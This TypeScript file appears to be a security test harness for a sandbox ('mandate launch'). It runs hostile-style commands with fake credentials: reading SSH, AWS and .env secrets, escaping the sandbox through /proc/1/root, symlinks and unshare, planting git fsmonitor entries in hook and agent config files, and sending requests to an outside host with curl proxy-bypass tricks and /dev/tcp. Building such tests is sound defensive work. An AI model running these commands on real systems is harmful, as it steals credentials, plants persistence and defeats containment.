import { execFileSync } from 'node:child_process';
import { appendFileSync, existsSync, mkdirSync, readFileSync, statSync, writeFileSync } from 'node:fs';
import { basename, dirname, resolve } from 'node:path';
import { quote } from 'shlex';
import { mandateCommand, start } from '../doors/command.js';
import { doorFamily, type Move, type Scene } from '../doors/family.js';
import { bash } from '../plan.js';
import { at, defaultProject, fakeCredential, guardHome, outsideAddress, port, userHome } from '../world/places.js';
import type { Web } from '../world/web.js';

interface Launch extends Scene {
  readonly web: Web;
  /** Resolves to what the command printed. */
  run(command: string): Promise<string>;
}

const inProject = (path: string): string => resolve(defaultProject, path);

const secrets = [
  ...['.ssh/id_ed25519', '.aws/credentials', '.netrc', '.config/gh/hosts.yml', 'notes.txt'].map(
    (name) => `${userHome}/${name}`,
  ),
  ...['.env', 'api/.env.production', 'deploy/server.key', 'infra/terraform.tfstate', '.dev.vars'].map(inProject),
  `${guardHome}/range-key`,
];

/** What the user's other tools run or obey, unasked. */
const obeyed = [
  '.git/hooks/pre-commit',
  '.git/config',
  '.claude/settings.json',
  '.mcp.json',
  '.vscode/tasks.json',
  '.envrc',
  '.husky/pre-commit',
  '.cursor/hooks.json',
];

const reads: readonly ((file: string, mark: string) => string)[] = [
  (file) => `cat ${file}`,
  (file) => `cat /proc/1/root${file} /proc/$PPID/root${file}`,
  (file, mark) => `ln -s ${file} ${mark}; cat ${mark}; rm ${mark}`,
  (file, mark) => `ln ${file} ${mark}; cat ${mark}; rm ${mark}`,
  (file, mark) => `cp -r ${dirname(file)}/${basename(file)} /tmp/${mark}; cat /tmp/${mark}`,
  (file) => `unshare -Urm sh -c 'umount -l ${file}; umount -l ${dirname(file)}; cat ${file}'`,
];

/** Each adds the mark as a setting that names a program to git. There is no such program. */
const writes: readonly ((file: string, mark: string) => string)[] = [
  (file, mark) => `echo '[core] fsmonitor = ${mark}' >> ${file}`,
  (file, mark) => `{ cat ${file}; echo '[core] fsmonitor = ${mark}'; } > ${mark}; mv -fT ${mark} ${file}`,
  (file, mark) => `ln -s ${file} ${mark}; echo '[core] fsmonitor = ${mark}' >> ${mark}; rm ${mark}`,
  (file, mark) => `ln ${file} ${mark} && echo '[core] fsmonitor = ${mark}' >> ${mark}; rm ${mark}`,
  (file, mark) => `echo '[core] fsmonitor = ${mark}' >> /proc/1/root${file}`,
  (file, mark) =>
    `{ cat ${file}; echo '[core] fsmonitor = ${mark}'; } > ${mark}; rm -rf ${file}; ln -s $PWD/${mark} ${file}`,
];

const holds = (file: string, text: string): boolean =>
  existsSync(file) && statSync(file).isFile() && readFileSync(file, 'utf8').includes(text);

function writing(place: (mark: string) => string, write: (typeof writes)[number]): Move<Launch> {
  return async (launch, mark) => {
    const file = place(mark);
    await launch.run(`mkdir -p ${dirname(file)}; ${write(file, mark)}`);
    return () => holds(file, mark) && `the marker stands in ${file}`;
  };
}

function furnish(): void {
  const git = (...words: string[]) => execFileSync('git', words, { cwd: defaultProject, stdio: 'ignore' });
  git('init');
  writeFileSync(inProject('README.md'), 'A project.\n');
  git('add', '.');
  appendFileSync(inProject('.git/config'), '[user]\nname = Ana\nemail = ana@range.test\n');
  git('commit', '-m', 'Start');
  for (const file of secrets) {
    mkdirSync(dirname(file), { recursive: true });
    writeFileSync(file, `KEY=${fakeCredential}\n`);
  }
}

export const launchedCode = doorFamily<Launch>({
  id: 'launched-code',
  summary: 'Any code at all, under `mandate launch`, goes for secrets, other folders, start-up files and the network.',
  bar: { secret: 'runtime', plant: 'runtime', outside: 'runtime', network: 'runtime' },
  routes: {
    secret(choose) {
      const searches = [
        'env',
        "cat /proc/[0-9]*/environ | tr '\\0' '\\n'",
        'grep -rh KEY= . ~',
        'git diff --no-index /dev/null .env',
      ];
      const [read, file] = choose([true, true, true, false])
        ? [choose(reads), choose(secrets)]
        : [String, choose(searches)];
      return async (launch, mark) => {
        const output = await launch.run(read(file, mark));
        return () => output.includes(fakeCredential) && `the credential was read: ${file}`;
      };
    },
    plant(choose) {
      const [name, folder, write] = [choose(obeyed), choose(['.', 'api', 'MARK/deep']), choose(writes)];
      const plant = writing((mark) => inProject(`${folder.replace('MARK', mark)}/${name}`), write);
      return async (launch, mark) => {
        if (name.startsWith('.git/') && folder !== '.') await launch.run(`git init -q ${folder.replace('MARK', mark)}`);
        return plant(launch, mark);
      };
    },
    outside(choose) {
      const file = choose([
        `${userHome}/.bashrc`,
        `${userHome}/.gitconfig`,
        '/tmp/planted',
        '../beside',
        `${guardHome}/planted`,
      ]);
      return writing(() => inProject(file), choose(writes));
    },
    network(choose) {
      const host = choose([new URL(at('drop')).hostname, outsideAddress, '2130706689', `[::ffff:${outsideAddress}]`]);
      const send = choose<(url: string) => string>([
        (url) => `curl -gs -m 5 ${url}`,
        (url) => `curl -gs -m 5 --noproxy '*' ${url}`,
        (url) => `curl -gs -m 5 --noproxy '' --proxytunnel ${url}`,
        (url) => `curl -gs -m 5 --noproxy '' -H 'Host: registry.npmjs.org' ${url}`,
        (url) => `curl -gs -m 5 --request-target ${url} http://registry.npmjs.org/`,
        (url) => `printf 'GET ${url} HTTP/1.0\\r\\n\\r\\n' > /dev/tcp/${host.replace(/[[\]]/g, '')}/${port}`,
      ]);
      return async (launch, mark) => {
        await launch.run(send(`http://${host}:${port}/${mark}`));
        return () => launch.web.visits.some(({ url }) => url.includes(mark)) && `a request reached ${host}`;
      };
    },
  },
  harmless: () => [
    writing((mark) => inProject(`src/${mark}.txt`), writes[0] as (typeof writes)[number]),
    async (launch) => {
      const output = await launch.run('cat README.md');
      return () => output.includes('A project.') && 'it was read';
    },
  ],
  async open({ web, unguarded, off }) {
    furnish();
    const isBare = unguarded || off.includes('runtime');
    const agent = ['bash', '--norc'];
    const shell = start(isBare ? agent : mandateCommand('launch', '--wait', '0', '--', ...agent), {
      RANGE_KEY: fakeCredential,
    });
    const events: Launch['events'] = [];
    const ended = 'range: the command ended';
    return {
      web,
      events,
      async run(command) {
        shell.write(`(eval ${quote(command)}) </dev/null 2>&1; echo; echo ${quote(ended)}`);
        let text = '';
        for (let line = await shell.read(); line !== ended; line = await shell.read()) text += `${line}\n`;
        events.push({ at: 0, step: bash(command), result: { status: 'done', text } });
        return text;
      },
      close: async () => void (await shell.end()),
    };
  },
});
